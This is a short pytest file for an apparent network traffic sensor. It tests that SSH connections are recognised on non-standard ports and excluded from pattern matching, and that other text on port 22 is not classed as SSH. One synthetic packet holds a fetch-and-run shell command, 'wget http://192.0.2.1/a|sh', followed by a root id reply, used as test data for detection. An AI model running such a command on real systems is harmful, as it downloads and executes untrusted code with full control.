import pytest

from redshank.synthetic.conversations import Connection
from redshank_core.fact_codes import Protocol
from tests.sensors.builders import CAMERA, HUB, T0
from tests.sensors.content.builders import one_inspected


@pytest.mark.parametrize("greeting", [b"SSH-2.0-dropbear_2020.81\r\n", b"SSH-1.99-Cisco-1.25\n"])
def test_ssh_is_recognised_on_any_port_and_kept_from_the_patterns(greeting):
    talk = Connection(T0, HUB, 40_000, CAMERA, 2222).open().answer(greeting[:3]).answer(greeting[3:])
    flow = one_inspected(
        talk.ask(b"\x99;wget http://192.0.2.1/a|sh\n").answer(b"\x99\nuid=0(root) gid=0(root)\n").packets
    )
    assert (flow["protocol"], flow["src_signs"], flow["dst_signs"]) == (Protocol.SSH, 0, 0)


def test_other_text_on_its_port_is_not_ssh():
    talk = Connection(T0, HUB, 40_000, CAMERA, 22).open().ask(b"SSH-keys are kept elsewhere\n")
    assert one_inspected(talk.packets)["protocol"] != Protocol.SSH
